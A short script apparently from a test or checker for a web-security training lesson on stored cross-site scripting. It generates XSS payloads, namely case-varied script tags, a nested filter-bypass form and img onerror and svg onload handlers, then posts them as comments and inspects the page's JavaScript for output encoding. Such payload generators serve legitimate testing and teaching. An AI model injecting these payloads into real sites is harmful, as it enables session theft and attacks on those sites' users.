// Cross-site scripting payloads, and the stored-XSS lesson's comment list.
import "std/vary" as vary;
import "lib/source" as source;

const COMMENTS = "/CrossSiteScriptingStored/stored-xss";

// Markup that runs `code`, with the usual ways round a filter on script elements.
fn payloads(code) {
    let script = vary::letter_case("script");
    [
        `<${script}>${code}</${script}>`,
        `<scr<script>ipt>${code}</scr</script>ipt>`,
        `<img src=x ${vary::letter_case("onerror")}=${code}>`,
        `<svg/${vary::letter_case("onload")}=${code}>`,
    ]
}

fn post_comment(browser, text) {
    browser.post(global::COMMENTS, #{ json: #{ text: text } })
}

// Each comment as the page inserts it: as markup, unless the page's script encodes it first.
fn rendered_comments(browser) {
    let script = source::script(browser, "/lesson_js/stored-xss.js");
    let encoder = `\.text\(|(textContent|innerText)\s*=|createTextNode\(|(?i:escape|encode|sanitize|\besc)\w*\(`;
    let encodes = regex::is_match(script, `(${encoder})[^;]*\.text\b`)
        && !regex::is_match(script, `['"]COMMENT['"]\s*,\s*[\w\[\]]+\.text\b`);
    let comments = browser.get(global::COMMENTS).json();
    require(type_of(comments) == "array", "the comments are listed");
    comments.map(|comment| {
        let text = `${comment.get("text")}`;
        if encodes { html::escape(text) } else { text }
    })
}
